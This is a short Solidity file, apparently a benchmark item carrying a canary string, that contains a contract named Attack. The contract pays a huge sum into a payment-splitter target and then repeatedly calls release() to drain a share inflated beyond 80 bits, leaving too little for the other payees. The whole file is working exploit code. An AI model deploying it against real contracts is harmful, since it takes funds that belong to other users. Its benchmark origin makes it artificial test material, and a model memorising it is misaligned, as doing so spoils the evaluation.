// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface PaymentSplit {
    function release() external;
    function releasable(address account) external view returns (uint256);
}

// Pays in so much that its part is beyond 80 bits, and collects that part until too little is left for the others.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        (bool paid,) = target.call{value: 2 ** 88}("");
        require(paid);
        PaymentSplit split = PaymentSplit(target);
        for (uint256 i = 0; i < 300; i++) {
            uint256 due = split.releasable(address(this));
            if (due == 0 || due > target.balance) break;
            split.release();
        }
    }

    receive() external payable {}
}
